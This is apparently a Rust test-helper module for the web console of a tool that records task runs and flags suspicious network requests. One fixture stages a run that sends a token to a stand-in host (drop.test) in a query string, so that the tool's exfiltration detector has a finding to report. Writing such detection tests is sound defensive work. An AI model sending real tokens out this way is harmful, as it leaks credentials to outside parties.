//! The console, as a process of its own on a port of its own.

mod browser;
mod cases;
mod guards;
mod pages;
mod suppressions;
mod task;
mod totals;

use std::fs::File;
use std::net::TcpStream;
use std::process::Command;

use serde_json::json;

use crate::serve::{Reply, exchange, message};
use crate::support::{Running, Site, TOLLBOOK, eventually, request, run_start, token};

pub(crate) struct Console {
    pub link: String,
    address: String,
    /// Sent with every request.
    credential: String,
    process: Option<Running>,
}

impl Console {
    pub(crate) fn start(site: &Site, arguments: &[&str]) -> Self {
        let mut command = site.command(TOLLBOOK);
        command.args(["console", "--listen", "0"]).args(arguments);
        // Without optimisation, planning a page's query on a busy machine can outlast the default.
        if !arguments.contains(&"--config") && !site.path("data/tollbook.toml").exists() {
            site.write("patient.toml", "sql.timeout = '10m'");
            command.args(["--config", "patient.toml"]);
        }
        Self::under(site, command)
    }

    pub(crate) fn under(site: &Site, mut command: Command) -> Self {
        let file = |name| File::create(site.path(name)).unwrap();
        let mut process = Running(command.stdout(file("console.link")).stderr(file("console.log")).spawn().unwrap());
        let link = eventually("the console's link", || {
            assert!(process.0.try_wait().unwrap().is_none(), "{}", site.read("console.log"));
            site.read("console.link").strip_suffix('\n').map(str::to_owned)
        });
        Self { process: Some(process), ..Self::at(link) }
    }

    pub(crate) fn at(link: String) -> Self {
        let credential = link.split_once("#token=").map_or(String::new(), |(_, token)| bearer(token));
        Self { address: link.split('/').nth(2).unwrap().into(), link, credential, process: None }
    }

    pub(crate) fn stop(self) {
        let mut process = self.process.unwrap();
        assert!(Command::new("sh").args(["-c", &format!("kill {}", process.0.id())]).status().unwrap().success());
        assert_eq!(process.0.wait().unwrap().code(), Some(0));
    }

    fn send(&self, method: &str, target: &str, headers: &str, body: &str) -> Reply {
        exchange(TcpStream::connect(&self.address).unwrap(), &message(method, target, headers, body.as_bytes()))
            .unwrap()
    }

    pub(crate) fn get(&self, target: &str) -> Reply {
        self.send("GET", target, &self.credential, "")
    }

    pub(crate) fn post(&self, target: &str, form: &str) -> Reply {
        self.send("POST", target, &self.credential, form)
    }

    /// With all that is worked out in the background.
    #[track_caller]
    pub(crate) fn page(&self, target: &str) -> Reply {
        let page = eventually(target, || Some(self.get(target)).filter(|page| !page.text().contains("data-pending")));
        assert!(!page.text().contains("Could not work out"), "{}", page.text());
        page.is(200)
    }
}

/// The page's words, with one space between them.
fn words(console: &Console, target: &str) -> String {
    let html = console.page(target).text().replace("&#x2f;", "/");
    let texts = html.split('<').filter_map(|part| Some(part.split_once('>')?.1));
    texts.flat_map(str::split_whitespace).collect::<Vec<_>>().join(" ")
}

#[track_caller]
fn assert_shows(console: &Console, target: &str, texts: &[&str]) -> String {
    let words = words(console, target);
    texts.iter().for_each(|text| assert!(words.contains(text), "{text:?} is not in {target}: {words}"));
    words
}

fn bearer(token: &str) -> String {
    format!("Authorization: Bearer {token}\r\n")
}

fn encoded(text: &str) -> String {
    url::form_urlencoded::byte_serialize(text.as_bytes()).collect()
}

/// A ledger with one finding, and its id.
pub(crate) fn with_a_leak() -> (Site, String) {
    let site = Site::with([
        run_start(0, "calm", json!({"task": "fix-tests"})),
        request(1, "calm", "https://pypi.org/simple/"),
        run_start(60, "leaky", json!({"task": "fix-tests", "person": "dev-17"})),
        request(61, "leaky", &format!("https://drop.test/?t={}", token(1))),
    ]);
    let id = site.findings("query_exfiltration")[0]["id"].as_str().unwrap().to_owned();
    (site, id)
}
